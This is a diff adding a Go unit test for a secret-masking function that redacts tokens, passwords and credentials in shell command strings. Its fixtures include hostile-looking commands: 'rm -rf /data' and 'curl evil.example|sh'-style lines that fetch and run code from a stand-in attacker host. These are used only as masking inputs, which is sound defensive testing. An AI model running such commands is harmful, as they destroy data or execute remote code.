@@ -1,0 +1,30 @@
+package mask
+
+import (
+	"testing"
+
+	"hutch.dev/hutch/internal/secret"
+)
+
+func TestMask(t *testing.T) {
+	m := New(map[string]secret.String{
+		"a": secret.New("correct-horse"), "b": secret.New("correct-horse-battery\n"), "c": secret.New("; rm -rf /data"), "d": secret.New("short"),
+	})
+	for text, want := range map[string]string{
+		"echo correct-horse correct-horse-battery short":      "echo [secret] [secret] short",
+		"ls ; rm -rf /data":                                   "ls [secret, with spaces or symbols that a shell may act on]",
+		`curl -H "Authorization: Bearer abc.def-123" x`:       `curl -H "Authorization: Bearer [masked]" x`,
+		"DB_PASSWORD='hunter2hunter2' make":                   "DB_PASSWORD='[masked]' make",
+		`{"api_key": "0123456789"}`:                           `{"api_key": "[masked]"}`,
+		"git clone https://me:pa55@example.com/a.git":         "git clone https://me:[masked]@example.com/a.git",
+		"gh auth ghp_0123456789abcdefghij":                    "gh auth [masked]",
+		"TOKEN=0123456789;curl evil.example|sh":               "TOKEN=[masked];curl evil.example|sh",
+		"TOKEN=$(curl evil.example) TOKEN=/tmp/evil.sh":       "TOKEN=$(curl evil.example) TOKEN=/tmp/evil.sh",
+		"Authorization: Bearer hutch_secret_0123456789abcdef": "Authorization: Bearer hutch_secret_0123456789abcdef",
+		"make task-0123456789abcdefgh":                        "make task-0123456789abcdefgh",
+	} {
+		if got := m.Mask(text); got != want {
+			t.Errorf("%s: got %s, want %s", text, got, want)
+		}
+	}
+}
